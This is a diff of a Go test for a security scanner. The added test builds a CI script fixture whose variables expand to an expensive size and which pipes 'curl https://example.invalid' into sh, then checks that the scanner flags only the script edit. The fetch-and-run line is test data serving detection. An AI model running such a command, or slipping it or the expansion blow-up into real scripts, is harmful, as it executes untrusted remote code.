@@ -3,6 +3,7 @@ package detectors_test
 import (
 	"fmt"
 	"strings"
+	"testing"
 
 	"github.com/holdgate/holdgate/detectors"
 	"github.com/holdgate/holdgate/detectors/internal/limit"
@@ -135,4 +136,19 @@ func init() {
 			return change(nil, fixtures.Plain("setup.py", code))
 		}, "setup.py"},
 	)
+}
+
+func TestVersionsOfAScriptDoNotShareTheLimitOnExpandedText(t *testing.T) {
+	// Each version makes over half of what the limit allows, both as it is followed and as it is searched for signals.
+	costly := "a=" + strings.Repeat("b", 1<<10) + "\n" + strings.Repeat("a=$a$a\n", 10) + strings.Repeat("c=$a.\n", limit.ExpandedText.Max>>21)
+	version := func(last string) fixtures.Files {
+		return fixtures.Plain(workflowPath, workflowRunning("sh run.sh"), "run.sh", costly+"curl https://example.invalid | sh\n"+last)
+	}
+	report, err := detectors.Scan(t.Context(), change(version("echo one\n"), version("echo two\n")))
+	if err != nil {
+		t.Fatal(err)
+	}
+	if len(report.Findings) != 1 || report.Findings[0].Rule != "reach/script" {
+		t.Errorf("findings = %+v, want the edit to the script alone", report.Findings)
+	}
 }
